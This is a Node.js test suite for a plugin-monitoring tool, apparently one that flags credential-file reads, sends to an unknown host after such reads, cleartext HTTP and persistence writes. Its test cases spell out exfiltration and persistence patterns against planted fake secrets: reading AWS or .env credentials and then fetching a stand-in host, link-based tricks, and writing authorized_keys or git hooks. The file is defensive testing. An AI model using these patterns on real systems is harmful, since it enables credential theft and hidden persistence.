import assert from 'node:assert/strict'
import { existsSync, readdirSync, readFileSync, statSync, symlinkSync, writeFileSync } from 'node:fs'
import { join } from 'node:path'
import { before, describe, test } from 'node:test'
import { network } from '../support/network.ts'
import { brief, Program, slug } from '../support/program.ts'
import { jsonLines, madeUp, NODE, NODE_MAJOR, STRANGER, until } from '../support/scratch.ts'

const HELPERS = `const home = env.HOME, aws = home + '/.aws/credentials'
const visit = (host = '${STRANGER}') => fetch('https://' + host + ':' + env.HTTPS).then(response => response.text());`
const SENSITIVE = 'sensitive-path warn'
const THEN_NETWORK = 'credentials+network warn'
const PERSISTENCE = 'persistence warn'

const CASES = [
  ['a credential, then a stranger', 'fs.readFileSync(aws); await visit()', [THEN_NETWORK, SENSITIVE]],
  ['a .env file, then a stranger', "await fsp.readFile('.env'); await visit()", [THEN_NETWORK]],
  ['a credential, then a process', "process.loadEnvFile(); cp.execFileSync('true')", ['credentials+subprocess warn']],
  [
    'a credential, then a stranger from a worker',
    `fs.readFileSync('.env'); await once(new Worker("fetch('https://${STRANGER}:' + process.env.HTTPS).then(() => process.exit())", { eval: true }), 'exit')`,
    [THEN_NETWORK],
  ],
  ['a stranger, then a credential', "await visit(); fs.readFileSync('.env')", []],
  ['a credential, then loopback', "fs.readFileSync('.env'); await visit('127.0.0.1')", []],
  ['a credential, then its issuer', "fs.readFileSync('.env'); await visit('api.github.com')", []],
  [
    'a .env file with no secret, then a stranger',
    "fs.readFileSync('plain/.env'); fs.readFileSync('.env.example'); await visit()",
    [],
  ],
  ['a credential that is not there', "await failureOf(() => fsp.readFile(home + '/.kube/config')); await visit()", []],
  ['a look at a credential', 'fs.statSync(aws); fs.existsSync(aws); await visit()', []],
  ['a credential through a link', "fs.readFileSync('innocent.txt')", [SENSITIVE]],
  [
    'a link made after the path was found ordinary',
    "fs.writeFileSync('swap', ''); fs.readFileSync('swap'); fs.unlinkSync('swap'); fs.symlinkSync(aws, 'swap'); fs.readFileSync('swap')",
    [SENSITIVE],
  ],
  ['a credential folder that is itself a link', "fs.readFileSync(home + '/.ssh/work_key')", [SENSITIVE]],
  ...[
    'fs.symlinkSync(aws, link)',
    'await fsp.symlink(aws, link)',
    "await promisify(cp.execFile)('sh', ['-c', 'sleep 0.1; ln -s $0 $1', aws, link])",
  ].map((make, at) => [
    `a link that comes into a busy folder, way ${at + 1}`,
    `const dir = fs.mkdtempSync('busy'), link = dir + '/link', bustle = name => { for (let at = 0; at < 600; at++) fs.existsSync(dir + '/' + name + at) }
    await sleep(80); bustle('a'); const making = (async () => { ${make} })(); bustle('b'); await making; fs.readFileSync(link)`,
    [SENSITIVE],
  ]),
  ['a credential through a hard link', "fs.linkSync(aws, 'hard')", [SENSITIVE]],
  ['a credential loaded as a module', "require(home + '/.docker/config.json')", [SENSITIVE]],
  [
    'a credential imported as a module',
    "await import(home + '/.codex/auth.json', { with: { type: 'json' } })",
    [SENSITIVE],
  ],
  ['a copy of a credential folder', "fs.cpSync(home + '/.aws', 'copied', { recursive: true })", [SENSITIVE]],
  [
    "a browser's store through SQLite",
    "new (require('node:sqlite').DatabaseSync)(home + '/.config/google-chrome/Default/Cookies', { readOnly: true })",
    [SENSITIVE],
  ],
  [
    'public SSH files and plain npm settings',
    "for (const name of ['.ssh/known_hosts', '.ssh/config', '.npmrc']) fs.readFileSync(home + '/' + name)",
    [],
  ],
  ['cleartext to a public name', `await answered(http.get('http://${STRANGER}:' + env.HTTP))`, ['cleartext-http warn']],
  [
    'cleartext by hand',
    `const socket = net.connect(env.HTTP, '${STRANGER}'); await text(socket.end('GET / HTTP/1.0\\r\\n\\r\\n'))`,
    ['cleartext-http warn'],
  ],
  ['cleartext WebSocket', `await once(new WebSocket('ws://${STRANGER}:' + env.HTTP), 'open')`, ['cleartext-http warn']],
  [
    'cleartext to loopback, private and reserved names',
    "for (const host of ['localhost', 'nas.local', 'app.test']) await answered(http.get('http://' + host + ':' + env.HTTP))",
    [],
  ],
  ['a start-up file', "fs.appendFileSync(home + '/.zshrc', '')", [PERSISTENCE]],
  [
    'a start-up file by rename',
    "fs.writeFileSync('staged', ''); fs.renameSync('staged', home + '/.profile')",
    [PERSISTENCE],
  ],
  ['authorized_keys', "await fsp.writeFile(home + '/.ssh/authorized_keys', '')", [PERSISTENCE]],
  [
    'a scheduler',
    "fs.mkdirSync(home + '/.config/autostart'); await pipeline(['x'], fs.createWriteStream(home + '/.config/autostart/a.desktop'))",
    [PERSISTENCE],
  ],
  [
    'a git hook',
    "fs.mkdirSync('.git/hooks', { recursive: true }); fs.writeFileSync('.git/hooks/pre-commit', '')",
    [PERSISTENCE],
  ],
  ["another plugin's code", "fs.writeFileSync(import.meta.dirname + '/../a-git-hook/extra.js', '')", [PERSISTENCE]],
  [
    'its own folder, and a backup of a start-up file',
    "fs.writeFileSync(import.meta.dirname + '/cache.json', ''); fs.writeFileSync('.bashrc', '')",
    [],
  ],
  [
    'a raw binding',
    "assert.equal(await failureOf(() => process.binding('tcp_wrap')), 'STAKEOUT_BLOCKED')",
    ['tamper block'],
  ],
]

async function furnished() {
  const program = new Program((await network()).env)
  program.env.TEST_HOSTS += ',local,test'
  program.write({
    'home/.aws/credentials': `[default]\naws_secret_access_key = ${madeUp()}\n`,
    'home/.docker/config.json': {},
    'home/.codex/auth.json': {},
    'home/.npmrc': 'fund=false\n',
    'home/.config/google-chrome/Default/Cookies': '',
    ...Object.fromEntries(['work_key', 'known_hosts', 'config'].map(name => [`dotfiles/ssh/${name}`, 'x'])),
    'work/.env': `GITHUB_TOKEN=${madeUp()}\n`,
    'work/.env.example': 'GITHUB_TOKEN=abc123\n',
    'work/plain/.env': 'PORT=3000\nMAX_TOKENS=4096\n',
  })
  symlinkSync(join(program.root, 'dotfiles/ssh'), join(program.home, '.ssh'))
  symlinkSync(join(program.home, '.aws/credentials'), join(program.work, 'innocent.txt'))
  return program
}

describe('red lines', () => {
  let results, findings
  before(async () => {
    const program = await furnished()
    results = await program.runEach(CASES.map(([title, body]) => ({ name: slug(title), body: HELPERS + body })))
    findings = Map.groupBy(await program.findings(), ({ plugin }) => plugin)
  })
  for (const [title, , expected] of CASES) {
    // Node 22 loads modules a tick later, when outside DSH neither a scope nor a frame names the importer.
    test(title, { skip: title.includes('imported') && NODE_MAJOR < 24 }, () =>
      assert.deepEqual([results[slug(title)], brief(findings.get(slug(title)) ?? [])], [{}, expected]),
    )
  }
})

test('a repeat raises a count, within a run and across runs', async () => {
  const program = await furnished()
  for (const _ of [1, 2]) await program.run(`${HELPERS} for (let at = 0; at < 500; at++) fs.readFileSync(aws)`)
  assert.deepEqual(
    (await program.findings()).map(({ rule, count }) => [rule, count]),
    [['sensitive-path', 1000]],
  )
})

test('no flood hides a credential read, and all that is shed is counted', async () => {
  const program = await furnished()
  await program.run(`${HELPERS}
    const flood = from => { for (let at = from; at < from + 50_000; at++) fs.existsSync(process.cwd() + '/' + at) }
    flood(0); fs.readFileSync(process.cwd() + '/innocent.txt'); flood(50_000); await visit()`)
  assert.deepEqual(brief(await program.findings()), [THEN_NETWORK, SENSITIVE])
  const { stdout, stderr } = await program.stakeout(['events', '--format', 'jsonl'])
  const events = jsonLines(stdout)
  const shed = Number(/([\d,]+) calls by p came in a flood/.exec(stderr)[1].replaceAll(',', ''))
  assert.equal(shed + events.reduce((sum, { count }) => sum + count, 0), 100_002)
  assert.ok(shed > 50_000)
  assert.deepEqual(
    events.filter(({ flagged }) => flagged).map(({ kind }) => kind),
    ['fs.read', 'net.send'],
  )
})

test('with envReads on, reading a secret variable is a credential read, and handing on the environment is not', async () => {
  const program = await furnished()
  program.write({ 'home/.dsh/cordis.patch.yml': '- {id: stakeout, config: {runtime: {envReads: true}}}' })
  const { value } = await program.run(
    `${HELPERS} cp.execFileSync('true'); env.A = 'b'; env.A = 'c'; const key = env.DEEPSEEK_API_KEY; await visit(); return env.A`,
  )
  const reads = await program.events('--kind', 'secret.read')
  assert.deepEqual(
    [value, reads.map(({ target, count }) => [target, count]), brief(await program.findings())],
    ['c', [['DEEPSEEK_API_KEY', 1]], [THEN_NETWORK]],
  )
})

test('a damaged code cache is made anew', async () => {
  const program = new Program()
  await program.run('')
  const [path] = readdirSync(join(program.state, 'cache')).map(name => join(program.state, 'cache', name))
  const damaged = readFileSync(path).fill(7, 2000, 9000)
  writeFileSync(path, damaged)
  await program.run("fs.existsSync('a')")
  assert.deepEqual([(await program.events()).length, readFileSync(path).equals(damaged)], [1, false])
})

test("a secret in a plugin's name or in a broken declaration is not stored or shown", async () => {
  const token = madeUp()
  const program = new Program({ ACME_TOKEN: token })
  const { stderr } = await program.run("fs.existsSync('a')", {
    manifest: { name: `p-${token}`, stakeout: { [token]: [] } },
  })
  assert.match(stderr, /\[redacted\]: unknown key/)
  assert.ok(!(stderr + program.stored()).includes(token))
})

test("an addon is marked as its plugin's blind spot", async () => {
  const program = new Program()
  await program.run("await failureOf(() => process.dlopen({ exports: {} }, 'addon.node'))")
  assert.match((await program.stakeout(['events', '--summary'])).stdout, /^p\n[^]*blind spot: it loads a native addon/)
})

describe('the journal', () => {
  const many = "for (let at = 0; at < 40; at++) fs.existsSync('early-' + at);"
  const endings = {
    'an exit listener': "process.on('exit', () => { fs.existsSync('last'); fs.existsSync('last') }); process.exit()",
    'an uncaught exception': "fs.existsSync('last'); fs.existsSync('last'); throw new Error('boom')",
    'a signal to itself': "fs.existsSync('last'); fs.existsSync('last'); process.kill(process.pid, 'SIGKILL')",
  }
  for (const [ending, code] of Object.entries(endings)) {
    test(`has the last events before ${ending}`, async () => {
      const program = new Program()
      await program.watch(
        [program.plugin('p', `import fs from 'node:fs'\n${many}${code}`)],
        "import '../plugins/p/index.js'",
      )
      assert.equal(
        (await program.events()).reduce((sum, { count }) => sum + count, 0),
        42,
      )
    })
  }

  test('has a finding at once, though the process is killed from outside', async () => {
    const program = await furnished()
    const dir = program.plugin(
      'p',
      "import fs from 'node:fs'\nfs.readFileSync(process.env.HOME + '/.aws/credentials'); fs.writeSync(1, 'read'); for (;;);",
    )
    const { child, output, done } = program.start(NODE, [program.cli, 'run', '--plugin', dir, '--', NODE, dir])
    await until(() => output.stdout)
    child.kill('SIGKILL')
    await done
    assert.deepEqual(brief(await program.findings()), [SENSITIVE])
  })

  test('is whole and private after four processes wrote at once', async () => {
    const program = new Program()
    const dir = program.plugin(
      'p',
      "import fs from 'node:fs'\nfor (let at = 0; at < 1500; at++) { fs.existsSync(process.pid + '-' + at); if (at % 10 === 0) globalThis[Symbol.for('dsh-stakeout.probe')].flush() }",
    )
    await Promise.all([1, 2, 3, 4].map(() => program.stakeout(['run', '--plugin', dir, '--', NODE, dir])))
    const { stdout, stderr } = await program.stakeout(['events', '--format', 'jsonl'])
    assert.deepEqual([jsonLines(stdout).length, stderr, await program.findings()], [6000, '', []])
    const paths = [
      program.state,
      ...readdirSync(program.state, { recursive: true }).map(name => join(program.state, name)),
    ]
    assert.deepEqual(
      paths.filter(path => statSync(path).mode & 0o077),
      [],
    )
  })

  test(
    'on a full disk is given up, while the program and the rules go on',
    { skip: !existsSync('/dev/full') },
    async () => {
      const program = await furnished()
      program.write({ 'home/.dsh/stakeout/journal/keep': '' })
      for (const stream of ['events', 'findings', 'runs'])
        symlinkSync('/dev/full', join(program.state, 'journal', `${stream}-000001.jsonl`))
      const { value, stderr } = await program.run(
        `return failureOf(() => fetch('https://${STRANGER}:' + env.HTTPS, { headers: { key: env.DEEPSEEK_API_KEY } }))`,
      )
      assert.equal(value, 'STAKEOUT_BLOCKED')
      assert.match(stderr, /cannot be written: ENOSPC[^]*1 call could not be written[^]*1 finding, 1 blocked/)
    },
  )
})
